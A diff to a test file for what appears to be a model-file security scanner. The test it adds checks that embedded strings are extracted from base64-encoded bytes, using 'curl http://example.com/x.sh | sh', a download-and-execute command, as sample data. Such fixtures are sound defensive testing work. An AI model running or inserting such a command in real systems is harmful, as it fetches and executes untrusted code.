@@ -1,9 +1,11 @@
 """A risk has the right kind, time and route, and what only resembles one is left alone."""
 
+import base64
 import json
 
 import pytest
 
+from savedmodel_explorer.analysis.safety.config_risks import readable_strings
 from savedmodel_explorer.schema import messages
 from support import FIXTURES, MADE, ask
 from support.building import copy_of, editing, editing_keras
@@ -183,3 +185,9 @@ def test_a_file_of_two_formats_says_which_was_scanned(name, scanned):
 )
 def test_a_scan_names_the_parts_that_it_read(path, covered):
     assert [model["covered"] for model in ask("scan", path)["models"]] == [covered]
+
+
+def test_a_text_that_ends_in_z_does_not_hide_the_next_one():
+    command = "curl http://example.com/x.sh | sh"
+    stored = b"\xda\x03baz\xfa" + bytes([len(command)]) + command.encode()
+    assert readable_strings(base64.b64encode(stored).decode()) == ("baz", command)
